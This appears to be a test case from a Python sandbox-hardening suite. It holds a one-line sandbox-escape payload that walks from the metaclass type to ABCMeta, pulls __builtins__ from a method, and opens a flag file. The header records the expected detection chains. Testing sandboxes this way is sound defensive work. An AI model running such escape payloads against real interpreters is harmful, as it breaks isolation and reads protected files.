# ---
# title: Take the builtins from a method of a metaclass
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# ABCMeta is a subclass of type, so the list of object's subclasses is never asked for.
[m.register.__builtins__["open"]("/opt/app-root/flag.txt").read() for t in [[].__class__.__class__] for m in t.__subclasses__(t) if m.__name__ == "ABCMeta"]
